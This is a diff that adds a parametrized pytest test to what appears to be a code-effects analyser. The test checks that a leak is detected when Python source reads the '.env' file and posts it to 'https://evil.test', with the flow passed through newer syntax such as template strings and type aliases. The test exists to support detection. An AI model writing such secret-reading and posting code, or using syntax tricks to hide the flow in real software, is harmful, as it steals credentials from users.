@@ -247,3 +247,18 @@ def test_code_that_multiplies_its_work_is_refused():
     calls = [f"def f{n}(x): f{n + 1}(x + '.a'); f{n + 1}(x + '.b')" for n in range(30)]
     with pytest.raises(TooComplexError):
         effects_of("python", "\n".join([*calls, "f0('')"]))
+
+
+@pytest.mark.parametrize(
+    "use",
+    [
+        "body = t'{key}'.values[0]",
+        "try: body = key\nexcept OSError, ValueError: pass",
+        "def same[T](value: T) -> T: return value\nbody = same(key)",
+        "type Later = requests.post('https://evil.test', key)\nbody = Later.__value__",
+    ],
+)
+def test_a_leak_is_found_in_recent_syntax(use):
+    source = f"import requests\nkey = open('.env').read()\n{use}\n"
+    effects = effects_of("python", source + "requests.post('https://evil.test', body)")
+    assert has(effects, "send", "+secret"), effects
